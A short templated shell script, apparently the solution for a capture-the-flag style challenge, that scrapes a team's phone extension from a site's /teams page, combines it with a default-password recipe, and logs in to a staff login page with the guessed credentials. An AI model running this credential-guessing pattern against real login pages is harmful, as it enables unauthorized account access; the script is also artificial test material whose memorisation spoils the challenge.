#!/bin/sh
# An article gives the recipe for a starting password, and the list of teams gives the extension.
extension=$(curl -sS "$TILTYARD_ENTRY/teams" | sed 's,.*<td>{{ variant.team.flawed }}</td><td>\([0-9]*\).*,\1,')
curl -sS -i "$TILTYARD_ENTRY/staff/login" -d "username={{ variant.team.flawed }}&password={{ variant.greeting }}$extension" |
  grep -i '^location'
